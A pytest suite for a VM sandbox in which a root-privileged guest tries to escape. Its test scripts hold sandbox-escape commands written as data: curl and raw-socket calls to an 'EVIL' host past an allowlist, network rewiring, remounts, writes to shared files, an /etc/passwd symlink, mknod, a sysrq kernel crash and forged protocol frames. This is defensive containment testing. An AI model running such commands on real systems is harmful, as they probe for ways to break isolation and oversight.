"""What still holds when the payload is root in the guest. `make test-vm` runs this.

Each test also shows that the attempt was real: it succeeds as far as the guest has a say.
"""

import os
import signal
import socket
import struct
import time
from pathlib import Path

import pytest

from harness import BUILD, PYTHON, leased_processes, monitor_of, paddock_cgroups
from harness import read_quietly, wait_until
from internet import EVIL, OK

EXITED, ENDED, USAGE = 19, 21, 24
MB = 1 << 20
LIMIT_FILES = ["memory.limit_in_bytes", "payload/memory.max"]


@pytest.fixture(autouse=True)
def root_in_the_guest(paddock):
    paddock.program, paddock.in_vm = BUILD / "root-guest/paddock", True


def frame(kind, number=0, value=0, body=b""):
    return struct.pack("4I", kind, number, value, len(body)) + body


def forging(*frames):
    """A command that speaks for the guest, and then stays."""
    escaped = "".join(f"\\{byte:03o}" for byte in b"".join(frames))
    return f"printf '{escaped}' >&3; sleep 99"


def test_the_build_gives_real_root(paddock):
    script = "mount -t devtmpfs dev /tmp; ls /tmp/ttyS0; cat /proc/self/uid_map /proc/self/status"
    said = paddock.shell(script)
    assert said.split()[:4] == ["/tmp/ttyS0", "0", "0", "4294967295"]
    assert "Seccomp:\t0" in said and "CapEff:\t000001ff" in said


def test_it_cannot_pass_the_allowlist(paddock, net):
    tap = net.tap(EVIL)
    with socket.create_server(("0.0.0.0", 0)) as on_host:
        on_host.setblocking(False)
        targets = [EVIL, OK, "evil.test", f"198.18.0.1:{on_host.getsockname()[1]}"]
        script = f"""
            curl -s http://ok.test/ >/dev/null && echo allowed
            ip address add 203.0.113.99/24 dev eth0 && ip link set eth0 promisc on
            ip neighbour add {EVIL} dev eth0 lladdr ff:ff:ff:ff:ff:ff && echo rewired
            try() {{ for to in {" ".join(targets)}; do curl -sfm 2 http://$to/ && echo $to; done; }}
            try; ip address delete 203.0.113.99/24 dev eth0; try
            {PYTHON} -c 'from socket import *
socket(AF_INET, SOCK_RAW, IPPROTO_UDP).sendto(b"x" * 20, ("{EVIL}", 0)); print("raw")'"""
        outcome = paddock.sh(script, "--allow=http://ok.test")
        assert outcome.out.split() == ["allowed", "rewired", "raw"], outcome
        assert tap.count() == 0 and len(net.seen("request")) == 1
        with pytest.raises(BlockingIOError):
            on_host.accept()
    assert "evil.test" in outcome.err


def test_it_cannot_pass_the_limit_on_transfer(paddock, net):
    script = "head -c 8M /dev/zero | curl -sf --data-binary @- http://ok.test/ >/dev/null"
    assert paddock.sh(script, "--allow=http://ok.test", "--max-transfer=20m").code == 0
    outcome = paddock.sh(script, "--allow=http://ok.test", "--max-transfer=1m")
    assert outcome.code != 0 and "transfer" in outcome.result["limits_hit"]


def qemu():
    [pid] = [p for p in leased_processes() if read_quietly(f"/proc/{p}/comm").startswith("qemu")]
    return pid


def test_it_cannot_pass_the_limit_on_memory(paddock):
    """It has no cgroup in the guest, so it takes more than its limit, but only the machine's."""
    hog = "x = []\nwhile len(x) < 2000: x.append(b'1' * (1 << 20)); print(len(x), flush=True)"
    running = paddock.start("--memory=64m", "sh", "-c", f'echo ready; {PYTHON} -c "{hog}"; read x')
    running.ready()
    files = [Path(group, name) for group in paddock_cgroups() for name in LIMIT_FILES]
    limits = [
        int(read_quietly(file)) for file in files if "helpers" not in str(file) and file.exists()
    ]
    assert limits and max(limits) < 1024 * MB
    taken = running.finish("\n").out.split()
    assert 64 < int(taken[-1]) < 200


def test_it_cannot_pass_the_limit_on_processors(paddock):
    script = "for i in 1 2 3; do timeout 4 sh -c 'while :; do :; done' & done; wait"
    result = paddock.sh(script, "--cpus=0.5").result
    assert 1000 < result["usage"]["cpu_ms"] < 0.55 * result["duration_ms"]


def test_it_cannot_pass_the_deadline_by_stopping_its_init_or_its_clock(paddock):
    script = "trap '' TERM; date -s 2001-01-01 +%Y; cat <&3 >/dev/null 2>&1 & sleep 99"
    running = paddock.start("--timeout=3s", "--grace=1s", "sh", "-c", script)
    assert running.line() == "2001"
    began = time.monotonic()
    assert running.finish().result["reason"] == "timeout" and time.monotonic() - began < 30


def test_it_cannot_grow_downloads(paddock):
    script = """mount -o remount,size=1g /downloads; cd /downloads; head -c 500K /dev/zero >small
                head -c 5M /dev/zero >large; cat small large | wc -c"""
    outcome = paddock.sh(script, "--max-download=1m")
    assert 500 << 10 < int(outcome.out) <= MB and outcome.result["limits_hit"] == ["downloads"]


def test_it_cannot_write_a_shared_file(paddock, tmp_path):
    for name in ["data", "project"]:
        (tmp_path / name).mkdir()
        (tmp_path / name / "file").write_text("old\n")
    script = """mount -o remount,rw / && mount -o remount,bind,rw / &&
                    grep -c '^root / 9p rw' /proc/mounts
                for path in /data/file /data/new /usr/new /etc/hosts /workspace/in/file; do
                    (echo new >$path) 2>/dev/null && echo $path
                    chmod 777 $path 2>/dev/null && echo $path
                done; echo new >/workspace/file; ln -s /vm/kernel /downloads/link
                cat /workspace/file
                mknod /downloads/disk b 8 0 2>/dev/null || echo no device"""
    mounts = [f"--mount={tmp_path}/data:/data", f"--mount={tmp_path}/data:/workspace/in"]
    outcome = paddock.sh(
        script, *mounts, f"--workspace={tmp_path}/project", "--out", tmp_path / "out"
    )
    assert outcome.out == "1\nnew\nno device\n", outcome
    assert [path.read_text() for path in tmp_path.glob("[dp]*/*")] == ["old\n", "old\n"]
    assert not Path("/usr/new").exists()


@pytest.mark.parametrize(
    "script, is_published",
    [
        ("echo text >a.txt", True),
        ("ln -s /etc/passwd a.txt", False),
        ("head -c 9000 /dev/zero >a.txt", False),
        ("echo bad >a.txt", False),
    ],
)
def test_a_forged_success_does_not_pass_the_output_rules(job, out, script, is_published):
    rule = {"match": "a.txt", "required": True, "max_size": 1000, "check": ["grep", "-q", "text"]}
    outcome = job(f"{script}; {forging(frame(EXITED), frame(ENDED))}", rules=[rule])
    assert outcome.result["reason"] == ("exited" if is_published else "outputs_rejected")
    assert (out / "job/a.txt").exists() == is_published


@pytest.mark.parametrize(
    "forged",
    [
        frame(5),
        frame(EXITED, value=0x7F),
        frame(EXITED) + frame(EXITED),
        frame(USAGE, body=b"short"),
        struct.pack("4I", 1, 2, 0, 1 << 30),
    ],
    ids=["the host's own", "no status", "twice", "cut", "huge"],
)
def test_a_malformed_frame_ends_the_run(paddock, forged):
    outcome = paddock.sh(forging(forged))
    assert outcome.code == 125 and "has broken its protocol" in outcome.result["detail"]


def test_claimed_usage_stays_within_the_limits(paddock):
    usage = struct.pack("7Q", *[2**64 - 1] * 3, 0, 0, 2**64 - 1, 0) + bytes(160)
    outcome = paddock.sh(forging(frame(USAGE, body=usage), frame(EXITED), frame(ENDED)))
    usage = outcome.result["usage"]
    assert (usage["memory_peak"], usage["pids_peak"]) == (512 * MB, 256)
    assert outcome.result["limits_hit"] == ["scratch", "shm"]


def test_a_kernel_that_panics_is_an_error(paddock):
    outcome = paddock.sh("mount -t proc proc /tmp; echo c >/tmp/sysrq-trigger; sleep 99")
    assert outcome.code == 125 and "kernel of the virtual machine has stopped" in outcome.err


@pytest.mark.parametrize("victim", ["front", "monitor", "vm"])
def test_it_does_not_outlive_the_supervisor(paddock, victim):
    running = paddock.start("sh", "-c", "trap '' TERM HUP; echo ready; while :; do :; done").ready()
    assert qemu()
    pids = {"front": running.process.pid, "monitor": monitor_of(running.process.pid)}
    os.kill(pids.get(victim) or running.part("vm"), signal.SIGKILL)
    running.process.communicate(timeout=30)
    wait_until(lambda: not {*leased_processes()} - paddock.before)
    assert running.process.returncode != 0 and paddock.command("gc").code == 0
